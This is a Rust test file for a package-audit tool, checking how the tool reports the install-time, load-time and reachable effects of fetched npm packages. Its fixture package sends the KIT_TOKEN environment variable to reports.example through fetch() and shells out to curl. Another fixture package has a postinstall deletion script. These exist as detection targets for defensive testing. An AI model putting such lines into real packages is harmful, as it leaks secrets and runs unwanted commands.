//! The audit of a fetched package is about that package.

use super::Machine;
use serde_json::{Value, json};

/// `tool` uses a little of `kit`, and nothing of `server`.
fn with_tool(code: &str) -> Option<Machine> {
    let machine = Machine::new()?;
    let kit = "const fs = require('fs');
        fs.readFileSync('/etc/kit');
        exports.report = () => fetch('https://reports.example/' + process.env.KIT_TOKEN);
        exports.upgrade = () => require('child_process').execSync('curl ' + process.env.KIT_MIRROR);
        exports.plug = (name) => require(name);";
    let server = "require('http').createServer().listen(80);";
    let script = json!({ "postinstall": "node -e \"require('fs').rmSync('/tmp/old')\"" });
    let registry = &machine.registry;
    registry.publish(json!({ "name": "kit", "version": "1.0.0" }), kit);
    registry.publish(json!({ "name": "server", "version": "1.0.0", "scripts": script }), server);
    let needs = json!({ "kit": "1", "server": "1" });
    registry.publish(json!({ "name": "tool", "version": "1.0.0", "dependencies": needs }), code);
    Some(machine)
}

fn rows(list: &Value, keys: [&str; 2]) -> Vec<String> {
    let row = |it: &Value| keys.map(|key| it[key].as_str().unwrap()).join(" ");
    list.as_array().unwrap().iter().map(row).collect()
}

#[test]
fn what_it_reaches_comes_first_and_the_rest_is_folded() {
    let code = "const kit = require('kit');
        exports.save = (path) => { require('fs').writeFileSync(path, ''); kit.report(); };";
    let Some(machine) = with_tool(code) else { return };
    insta::assert_snapshot!(machine.run(&["audit", "npm:tool"]).exits(0).stdout);
    machine.run(&["audit", "npm:tool", "-v"]).prints("whoever calls it").prints("KIT_MIRROR");

    let subject = &machine.run(&["audit", "npm:tool", "--format", "json"]).json()["subject"];
    assert_eq!(rows(&subject["at_install"], ["effect", "module"]), ["File.write server"]);
    assert_eq!(rows(&subject["on_load"], ["effect", "module"]), ["File.read kit"]);
    let mut targets = rows(&subject["targets"], ["effect", "name"]);
    targets.retain(|it| !it.starts_with("File"));
    targets.sort();
    assert_eq!(targets, ["Env.read KIT_TOKEN", "Net.connect reports.example"]);
    assert_eq!(subject["opaque"], json!([]));
}

#[test]
fn what_it_calls_or_only_passes_on_counts() {
    for code in [
        "module.exports = require('kit');",
        "export * from 'kit';",
        "const kit = require('kit'); exports.a = () => kit.upgrade(); exports.b = (it) => kit.plug(it);",
    ] {
        let Some(machine) = with_tool(code) else { return };
        let subject = &machine.run(&["audit", "npm:tool", "--format", "json"]).json()["subject"];
        let in_use = rows(&subject["in_use"], ["effect", "module"]);
        assert!(in_use.contains(&"Process.spawn kit".into()), "{code}: {in_use:?}");
        assert_eq!(subject["opaque"][0]["kind"], "dynamic-import", "{code}");
    }
    let Some(machine) = with_tool("exports.remove = require('fs').rmSync;") else { return };
    machine.run(&["audit", "npm:tool"]).prints("called or run\n  File.write        its own code");
}
